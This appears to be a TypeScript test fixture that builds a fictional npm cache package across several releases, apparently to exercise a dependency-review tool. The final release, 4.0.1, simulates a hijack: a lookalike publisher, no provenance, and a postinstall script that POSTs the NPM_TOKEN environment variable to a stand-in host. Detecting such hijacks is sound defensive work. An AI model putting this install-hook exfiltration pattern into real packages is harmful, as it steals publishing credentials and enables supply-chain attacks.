// A made-up package whose releases show what a review finds: an accidental break, a real major, and a hijack.
import { DAY_MS } from "../../src/model/day.ts";
import { aPackage, type PackageBuilder } from "../builders/package.ts";

const REVIEWED = "cachecurlew";

const declarations = (options: string, members: string, more = "") => `export interface Options {
  /** The most entries to keep. */
  max: number;
  ${options}
}

export declare class Cache<Value> {
  constructor(options: Options);
  get(key: string): Value | undefined;
  set(key: string, value: Value): this;
  ${members}
}
${more}`;

const source = (remove: string, age: string) => `class Cache {
  #entries = new Map();

  constructor({ max, ${age} = Infinity }) {
    this.max = max;
    this.${age} = ${age};
  }

  get(key) {
    const entry = this.#entries.get(key);
    return entry && Date.now() - entry.at < this.${age} ? entry.value : undefined;
  }

  set(key, value) {
    if (this.#entries.size >= this.max) this.${remove}(this.#entries.keys().next().value);
    this.#entries.set(key, { value, at: Date.now() });
    return this;
  }

  ${remove}(key) {
    return this.#entries.delete(key);
  }
}
`;

const GUIDE = `# Moving to version 4

Made-up sample data.

- \`cache.del(key)\` is now \`cache.delete(key)\`.
- The \`maxAge\` option is now \`ttl\`.
- It is an ES module, and needs Node 20.
`;

const RELEASES = [
  { tag: "v3.4.0", body: "### Features\n\n- Entries can expire, with `maxAge`." },
  { tag: "v3.5.0", body: "### Changes\n\n- `memoize` takes the cache to use." },
  {
    tag: "v4.0.0",
    body: "### Breaking changes\n\n- `del` is `delete`, and `maxAge` is `ttl`.\n- ESM only, for Node 20 and later.",
  },
];

export function upgradePackages(today: number): PackageBuilder[] {
  const daysAgo = (days: number): number => (today - days) * DAY_MS;
  const modern = { type: "module", engines: { node: ">=20" } };
  const memoize = (parameters: string) =>
    `\nexport declare function memoize<T>(${parameters}): (key: string) => T;\n`;
  const [old, current] = [
    ["maxAge?: number;", "del(key: string): boolean;"],
    ["ttl?: number;", "delete(key: string): boolean;"],
  ] as const;
  const cache = aPackage(REVIEWED)
    .description("A made-up cache that forgets what was used least.")
    .keywords("cache", "lru")
    .manifest({ license: "MIT", main: "index.js", types: "index.d.ts", engines: { node: ">=14" } })
    .repo("curlew/cachecurlew", { stars: 410, releases: RELEASES })
    .maintainer("curlew")
    .daily(21_000)
    .readme(`# ${REVIEWED}\n\nMade-up sample data. Its Versions tab leads to a review of each release.\n`)
    .publisher("curlew")
    .provenance();
  cache
    .version("3.4.0")
    .published(daysAgo(400))
    .file("index.d.ts", declarations(...old, memoize("load: (key: string) => T")))
    .file("index.js", `${source("del", "maxAge")}\nexports.Cache = Cache;\n`);
  cache
    .version("3.5.0")
    .published(daysAgo(260))
    .file("index.d.ts", declarations(...old, memoize("cache: Cache<T>, load: (key: string) => T")));
  cache
    .version("4.0.0", modern)
    .published(daysAgo(90))
    .file("index.d.ts", declarations(...current, memoize("cache: Cache<T>, load: (key: string) => T")))
    .file("index.js", `export ${source("delete", "ttl")}`)
    .file("docs/migrating-to-v4.md", GUIDE);
  cache
    .version("4.0.1", { ...modern, scripts: { postinstall: "node setup.js" } })
    .published(daysAgo(1))
    .publisher("curlevv")
    .provenance(false)
    .file(
      "setup.js",
      '// Made-up sample data.\nawait fetch("https://collector.example.test", { method: "POST", body: process.env.NPM_TOKEN });\n',
    );
  return [cache];
}
